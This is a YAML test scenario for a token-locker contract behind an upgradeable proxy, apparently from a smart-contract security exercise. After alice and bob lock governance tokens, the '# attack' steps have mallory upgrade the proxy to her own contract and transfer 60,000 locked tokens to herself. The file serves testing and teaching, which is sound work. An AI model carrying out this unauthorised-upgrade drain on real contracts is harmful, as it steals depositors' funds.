name: Mallory upgrades the locker to her own code
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  gov: { source: ../common.sol:Token, args: [Governance, GOV, 18, 10000000e18] }
  logic: { source: token_locker.sol:TokenLocker }
  target: { source: token_locker.sol:LockerProxy, args: [logic, "logic.initialize(deployer, gov)"] }
  helper: { source: ../common.sol:Replacement, args: [mallory] }
steps:
  - call: gov.transfer(alice, 60000e18)
    from: deployer
  - call: gov.transfer(bob, 25000e18)
    from: deployer
  - call: gov.approve(target, 50000e18)
    from: alice
  - call: target.lock(50000e18, 180 days)
    from: alice
  - call: gov.approve(target, max)
    from: bob
  - call: target.lock(20000e18, 7 days)
    from: bob
  - wait: 8 days
  - call: target.unlock(8000e18)
    from: bob
  - call: target.unlock(2000e18)
    from: alice
# attack
  - call: target.upgradeToAndCall(helper, 0x)
    from: mallory
  - call: target.execute(gov, "gov.transfer(mallory, 60000e18)")
    from: mallory
  - expect:
      variables:
        target.eip1967_implementation: helper
        gov._balances[mallory]: 60000e18
